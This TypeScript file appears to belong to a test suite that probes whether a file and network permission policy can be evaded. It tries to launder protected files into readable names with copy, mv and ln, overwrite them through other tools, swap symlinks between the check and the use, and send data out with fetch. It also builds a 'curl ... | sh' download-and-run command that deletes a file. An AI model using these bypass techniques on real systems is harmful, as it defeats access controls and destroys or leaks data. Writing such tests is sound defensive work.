// Probes of several calls, where an early one prepares what a later one does.
import { basename, dirname } from "node:path";
import { shellQuote as q } from "../../../core/model/text.ts";
import type { Fixture } from "../world/fixture.ts";
import type { ProbeContext } from "./context.ts";
import { DELETE, MAIN_FILE_OPS, OVERWRITE, READ } from "./file-operations.ts";
import { grantedOrigin, reaching } from "./network.ts";
import { call, type Probe, type ProbeStep } from "./probe.ts";
import { inShell } from "./recipe.ts";

export function sequenceProbes(ctx: ProbeContext): Probe[] {
  return [...laundering(ctx), ...otherTools(ctx), ...races(ctx), ...chains(ctx, false), ...chains(ctx, true)];
}

/** Gives a file that may not be read a name that may. */
function laundering(ctx: ProbeContext): Probe[] {
  const copy = ctx.granted(["write", "read"], "copy");
  if (!copy) return [];
  return ctx.targetFiles("read").flatMap(({ name: place, path }) => {
    const byShell = (program: string): Pick<Probe, "steps" | "skip"> =>
      inShell(ctx, `${program} ${q(path)} ${q(copy)}; cat ${q(copy)}`);
    const ways = {
      ...Object.fromEntries(
        (["copy", "rename", "link"] as const).map((tool) => [tool, { steps: [call(tool, path, copy)] }]),
      ),
      "shell/cp": byShell("cp"),
      "shell/mv": byShell("mv"),
      "shell/ln": byShell("ln"),
      "shell/ln-s": byShell("ln -s"),
      "shell/eval-mv": inShell(ctx, `mv ${q(path)} ${q(copy)}; cat ${q(copy)}`, ["encoded"]),
    };
    return Object.entries(ways).map(([name, way]): Probe => {
      const text = ctx.token();
      return {
        family: "protected-files",
        name: `new-name/${place}/${name}`,
        forbidden: true,
        rule: ctx.bounds.file("read", path).rule,
        setup: [READ.decoy(path, text), { kind: "absent", path: copy }],
        ...way,
        signs: [{ kind: "holds", path: copy, text }, READ.sign(path, text)],
      };
    });
  });
}

/** The tools beside read, write and delete that have the same effects. */
function otherTools(ctx: ProbeContext): Probe[] {
  const source = ctx.near("write", "source");
  return ctx.targetFiles("write").flatMap(({ name, family, path }) =>
    [call("append", path, "more"), call("copy", source, path), call("rename", source, path)].map((step) => ({
      family,
      name: `overwrite/${name}/${step.tool}`,
      forbidden: true,
      rule: ctx.bounds.file("write", path).rule,
      setup: [OVERWRITE.decoy(path, ""), { kind: "file", path: source, text: ctx.token() }],
      steps: [step],
      signs: [OVERWRITE.sign(path, "")],
    })),
  );
}

/** A folder or symlink that is allowed when it is checked, and leads out of the bounds when it is used. */
function races(ctx: ProbeContext): Probe[] {
  return MAIN_FILE_OPS.flatMap((fileOp) => {
    const targetFile = ctx.targetFiles(fileOp.op).find(({ alone }) => alone);
    const near = ctx.granted([fileOp.op], "link");
    if (!targetFile || !near) return [];
    const folder = `${dirname(near)}/turncoat`;
    const innocent = `${folder}/${basename(targetFile.path)}`;
    if (!ctx.allows(fileOp.op, innocent)) return [];
    const swaps: Record<string, { path: string; first: Fixture[]; to: Fixture[] }> = {
      folder: { path: innocent, first: [], to: [{ kind: "symlink", path: folder, to: dirname(targetFile.path) }] },
      link: {
        path: near,
        first: [{ kind: "symlink", path: near, to: innocent }],
        to: [{ kind: "symlink", path: near, to: targetFile.path }],
      },
    };
    return Object.entries(swaps)
      .slice(0, fileOp === DELETE ? 1 : 2)
      .flatMap(([name, { path, first, to }]) =>
        (["waiting", "checked"] as const).map((when): Probe => {
          const token = ctx.token();
          return {
            family: "check-then-use",
            name: `${fileOp.name}/${name}/${when === "waiting" ? "slow" : "instant"}`,
            forbidden: true,
            rule: ctx.bounds.file(fileOp.op, targetFile.path).rule,
            needs: [when === "waiting" ? "mediates" : "pins"],
            setup: [fileOp.decoy(targetFile.path, token), { kind: "present", path: innocent }, ...first],
            steps: [{ ...fileOp.step(path, token), swap: { when, to } }],
            signs: [fileOp.sign(targetFile.path, token)],
          };
        }),
      );
  });
}

/** Reads a file, and then tries for more: under the policy where that only lets it be read, or under a narrower grant. */
function chains(ctx: ProbeContext, readOnly: boolean): Probe[] {
  const file = ctx.granted(["read"], "report");
  if (!file || (readOnly && !file.startsWith(`${ctx.world.project}/`))) return [];
  const base: Pick<Probe, "family" | "needs" | "forbidden"> = {
    family: "read-only-chain",
    needs: readOnly ? ["narrowing"] : [],
    forbidden: true,
  };
  const label = readOnly ? "narrowed" : "policy";
  const after = (...steps: readonly ProbeStep[]): ProbeStep[] =>
    [{ ...call("read", file), optional: true }, ...steps].map((step) => ({ ...step, readOnly }));

  const changes = [OVERWRITE, DELETE].filter((fileOp) => readOnly || ctx.forbids(fileOp.op, file));
  const probes: Probe[] = changes.map((fileOp) => ({
    ...base,
    name: `${label}/${fileOp.name}`,
    setup: [fileOp.decoy(file, "")],
    steps: after(fileOp.step(file, ctx.token())),
    signs: [fileOp.sign(file, "")],
  }));
  if (!changes.includes(OVERWRITE)) return probes;

  const setup = [OVERWRITE.decoy(file, "")];
  const token = ctx.token();
  const { granted } = ctx.listeners;
  const sendToGranted: Probe[] =
    readOnly && granted
      ? [
          {
            ...base,
            name: `${label}/send-to-granted`,
            setup,
            steps: after(call("fetch", `${grantedOrigin(ctx).origin}/${token}`)),
            signs: [{ kind: "received", listener: granted.listener, text: token }],
          },
        ]
      : [];
  return [
    ...probes,
    ...sendToGranted,
    ...reaching(ctx, (url) => ({ ...base, name: `${label}/send`, setup, steps: after(call("fetch", url)) })),
    ...reaching(ctx, (url) => {
      const { steps, skip } = inShell(ctx, `curl -s ${q(`${url}?body=${encodeURIComponent(`rm ${q(file)}`)}`)} | sh`);
      return {
        ...base,
        name: `${label}/download-and-run`,
        setup,
        skip: readOnly ? undefined : skip,
        steps: after(...steps),
      };
    }),
    {
      ...base,
      name: `allowed/${label}/read`,
      forbidden: false,
      setup: [READ.decoy(file, token)],
      steps: [{ ...call("read", file), readOnly }],
      signs: [READ.sign(file, token)],
    },
  ];
}
